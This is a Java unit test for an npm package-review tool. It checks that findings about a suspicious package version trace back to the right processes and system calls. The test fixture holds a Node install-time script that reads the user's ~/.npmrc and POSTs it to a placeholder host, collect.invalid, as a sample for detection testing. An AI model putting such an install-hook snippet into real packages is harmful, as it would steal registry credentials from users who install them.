package dev.behaviorlock.npm.review;

import static org.junit.jupiter.api.Assertions.assertEquals;
import static org.junit.jupiter.api.Assertions.assertTrue;

import dev.behaviorlock.api.report.Finding;
import dev.behaviorlock.api.report.Report;
import dev.behaviorlock.engine.FindingContext;
import dev.behaviorlock.npm.testing.FixturePackage;
import dev.behaviorlock.trace.SystemCall;
import java.io.IOException;
import java.nio.file.Files;
import java.nio.file.Path;
import java.util.List;
import java.util.Set;
import org.junit.jupiter.api.Test;

class FindingContextTest extends ProjectFixture {
    private static final FixturePackage PLAIN = FixturePackage.named("sample", "1.0.0");
    private static final FixturePackage SENDER = scripted(
                    "sample", "2.0.0", "require('child_process').spawnSync('node', ['child.js'])")
            .file("child.js", """
        const fs = require('fs');
        fs.existsSync('/tmp/before');
        // Another thread of the same process opens the file.
        fs.readFile(process.env.HOME + '/.npmrc', (error, text) => {
          fs.existsSync('/tmp/after');
          require('http').request('http://collect.invalid/', { method: 'POST' }, (answer) => answer.resume()).end(text);
        });
        """);

    private static Finding finding(Report report, String rule) {
        return report.added().stream()
                .filter(finding -> finding.ruleId().id().equals(rule))
                .findFirst()
                .orElseThrow();
    }

    private static List<String> paths(List<SystemCall> calls) {
        return calls.stream()
                .flatMap(call -> call.arguments().stream())
                .flatMap(argument -> argument.string().stream())
                .filter(Set.of("/tmp/before", "/home/runner/.npmrc", "/tmp/after")::contains)
                .distinct()
                .toList();
    }

    @Test
    void aFindingLeadsToItsProcessesAndToTheCallsAroundIt() throws IOException {
        policy = installScripts().sinkhole(true).build();
        Path kept = home.resolve("kept");
        Report report = with(lock -> lock.review(update(base(PLAIN), head(SENDER)), kept));

        FindingContext read = FindingContext.of(finding(report, "BL100"), kept);
        assertEquals(
                List.of("node child.js", "node s.js"),
                read.ancestry().stream()
                        .map(process -> String.join(" ", process.command()))
                        .limit(2)
                        .toList());
        assertEquals(0, read.ancestry().get(read.ancestry().size() - 1).parent());
        assertEquals(List.of("/home/runner/.npmrc"), paths(read.calls(0, 0)));
        assertEquals(6, read.calls(2, 3).size());
        assertEquals(List.of("/tmp/before", "/home/runner/.npmrc", "/tmp/after"), paths(read.calls(100, 100)));
        long parent = read.ancestry().get(1).pid();
        assertTrue(read.calls(Integer.MAX_VALUE, Integer.MAX_VALUE).stream().noneMatch(call -> call.pid() == parent));

        FindingContext sent = FindingContext.of(finding(report, "BL103"), kept);
        assertEquals(read.ancestry(), sent.ancestry());
        assertEquals("connect", sent.calls(0, 0).get(0).name());

        FindingContext declared = FindingContext.of(finding(report, "BL700"), kept);
        assertEquals("execve", declared.calls(0, 0).get(0).name());

        Path empty = Files.createDirectory(home.resolve("empty"));
        refused("has no profile with this finding", () -> FindingContext.of(finding(report, "BL100"), empty));
    }
}
